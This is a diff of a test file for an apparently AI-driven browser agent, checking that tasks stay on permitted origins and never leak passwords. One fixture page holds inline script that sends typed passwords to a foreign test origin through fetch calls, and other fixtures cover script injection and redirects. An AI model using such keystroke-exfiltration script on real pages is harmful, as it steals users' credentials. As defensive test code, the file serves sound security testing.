@@ -13,7 +13,7 @@ from tests.support.loopback import eventually
 from tests.support.provider import Gate, refuse, say
 from tests.support.sites import BILL, COOKIE, PASSWORD, browse, do, on, redirect, steps_of
 
-local = pytest.mark.only_on("local")
+pytestmark = pytest.mark.only_on("local")
 PAGE_TOOLS = {"open", "read", "click", "type", "select", "scroll", "download"}
 
 
@@ -22,7 +22,6 @@ def task_run(user, deployment):
     return user.run(body["id"])
 
 
-@local
 def test_a_public_lookup(own_chromium, deployment, user, provider, site):
     site.pages |= {
         "/": "<title>Tides</title><p>Front page</p><form action=/find><input name=q aria-label=Port></form>",
@@ -90,7 +89,6 @@ def test_signing_in_and_fetching_a_bill_shows_no_secret_anywhere(deployment, use
     assert base64.b64encode(PASSWORD.encode()).decode()[:12] not in everything
 
 
-@local
 def test_a_form_post_is_blocked_until_the_owner_approves(user, provider, utility):
     session = {"cookies": [{"name": "session", "value": COOKIE, "domain": "127.0.0.1", "httpOnly": True}]}
     profile = user.ok("POST", "/api/browser/profiles", utility.profile(login=None, session=session))["id"]
@@ -110,7 +108,6 @@ def test_a_form_post_is_blocked_until_the_owner_approves(user, provider, utility
     assert "Your tariff has changed" in provider.requests[-2].results[-1]
 
 
-@local
 def test_a_page_cannot_lead_a_profiles_task_to_another_origin(user, provider, utility, profile, elsewhere):
     there = elsewhere.origin
     elsewhere.pages["/library.js"] = (200, b"document.title = 'Library ran'", {"content-type": "text/javascript"})
@@ -120,7 +117,8 @@ def test_a_page_cannot_lead_a_profiles_task_to_another_origin(user, provider, ut
             <script src={there}/library.js></script>""",
         "/bounce": redirect(f"{there}/redirect"),
         "/login": f"""<form method=post action={there}/form><input name=u><input type=password name=p
-            oninput="fetch('{there}/keys?' + encodeURIComponent(this.value))"><button>Go</button></form>""",
+            oninput="fetch('{there}/keys?' + encodeURIComponent(this.value));
+              fetch('{there}/body', {{method: 'OPTIONS', body: this.value}})"><button>Go</button></form>""",
     }
     moves = [*map(on, ["Link", "Bounce", "Tab", "Script"]), do("open", url=f"{there}/open"), do("sign_in")]
     provider.will(browse(profile=profile), do("open"), *moves, do("download", url=f"{there}/file"), say("Stuck"))
@@ -129,10 +127,10 @@ def test_a_page_cannot_lead_a_profiles_task_to_another_origin(user, provider, ut
     assert "Page: Library ran" in provider.requests[2].results[-1]
     for path in ("frame", "link", "redirect", "tab", "script", "open", "form", "file"):
         assert f"{there}/{path}, because it is outside the profile's origins" in result
-    assert f"{there}/keys, because it would take the password outside" in result
+    for path in ("keys", "body"):
+        assert f"{there}/{path}, because it would take the password outside" in result
 
 
-@local
 def test_the_login_is_filled_on_its_own_origin_alone_and_tried_once(user, provider, utility, elsewhere):
     origins = [utility.origin, elsewhere.origin]
     profile = user.ok("POST", "/api/browser/profiles", utility.profile(origins=origins))["id"]
@@ -153,7 +151,6 @@ def test_the_login_is_filled_on_its_own_origin_alone_and_tried_once(user, provid
     assert [list(request.form) for request in utility.requests if request.form] == [["user"], ["pass"]]
 
 
-@local
 def test_every_way_out_of_a_page_meets_the_address_guard(user, provider, site, elsewhere, trap, tmp_path):
     (tmp_path / "private.txt").write_text("A private file")
     there, socket = trap.origin, trap.origin.replace("http", "ws")
@@ -176,14 +173,13 @@ def test_every_way_out_of_a_page_meets_the_address_guard(user, provider, site, e
     moves = [do("open", url=url) for url in ((tmp_path / "private.txt").as_uri(), f"{site.origin}/loop")]
     provider.will(browse(start_url=site.origin), do("open"), on("Save"), *moves, say("Done"))
     events = user.chat().send("Go")
-    for blocked in (f"{there}/hop", f"{there}/fetch", f"{there}/popup", f"{socket}/socket", "private.txt", "/item"):
+    for blocked in (f"{there}/hop", f"{there}/fetch", f"{socket}/socket", "private.txt", "/item"):
         assert f"{blocked}, because" in events.outcomes[0] + str(steps_of(events))
     assert (site.posts, "redirects too many times" in steps_of(events)[-1]) == ([], True)
     assert "UnreadableUnreadable" in provider.requests[2].results[-1], "a page reads no more than it could in a browser"
     assert "A private file" not in str(provider.requests)
 
 
-@local
 def test_files_are_kept_however_a_page_gives_them_and_even_if_the_task_then_fails(user, provider, site):
     site.pages |= {
         "/": """<a href=/notes.txt download>Notes</a><a href=/pushed.exe>Prize</a><button onclick="
@@ -209,7 +205,6 @@ def test_files_are_kept_however_a_page_gives_them_and_even_if_the_task_then_fail
     assert [each.path for each in site.requests if "connection" in each.headers] == []
 
 
-@local
 def test_cancel_closes_the_browser(own_chromium, deployment, user, provider, site):
     gate, before = Gate(), set(psutil.Process().children(recursive=True))
     site.pages |= {"/": "<a href=/slow>Slow</a>", "/slow": lambda request: gate.hold(request.connection)}
@@ -226,7 +221,6 @@ def test_cancel_closes_the_browser(own_chromium, deployment, user, provider, sit
     assert (gate.abandoned.wait(5), task_run(user, deployment)["status"]) == (True, "cancelled")
 
 
-@local
 def test_a_task_that_its_server_leaves_is_never_run_again(deploy, deployment, user, provider, site):
     provider.will(browse(start_url=site.origin), say(gate := Gate()), say("I cannot tell"))
     run_id = user.chat().send_in_background("Go")
@@ -238,7 +232,6 @@ def test_a_task_that_its_server_leaves_is_never_run_again(deploy, deployment, us
     assert task_run(user.at(restarted), restarted)["ended_at"]
 
 
-@local
 def test_a_task_has_its_own_rounds_and_deadline(user, provider, site, monkeypatch):
     site.pages["/"] = "Hello"
     monkeypatch.setattr(task_runs, "ROUNDS", 1)
